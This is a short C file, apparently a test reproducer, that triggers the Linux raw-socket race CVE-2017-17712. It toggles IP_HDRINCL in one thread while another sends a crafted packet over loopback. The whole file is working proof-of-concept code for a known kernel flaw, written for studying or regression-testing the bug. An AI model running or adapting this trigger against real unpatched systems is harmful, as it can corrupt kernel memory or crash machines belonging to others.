// CVE-2017-17712: a raw socket's IP_HDRINCL changes in the middle of a send.
#include "two_calls.h"

#include <net/if.h>
#include <netinet/in.h>

static void include_header(int includes) {
    setsockopt(file, IPPROTO_IP, IP_HDRINCL, &includes, sizeof includes);
}

static void leave_header_out(void) { include_header(0); }

static void send_packet(void) {
    char packet[64] = {0x45};
    struct sockaddr_in guest = {AF_INET, 0, {htonl(INADDR_LOOPBACK)}, {0}};
    sendto(file, packet, sizeof packet, 0, (struct sockaddr *)&guest, sizeof guest);
}

int main(void) {
    MUST(file = socket(AF_INET, SOCK_RAW, IPPROTO_ICMP));
    MUST(ioctl(file, SIOCSIFFLAGS, (&(struct ifreq){.ifr_name = "lo", .ifr_flags = IFF_UP})));
    include_header(1);
    run_both(send_packet, leave_header_out);
    return close(file);
}
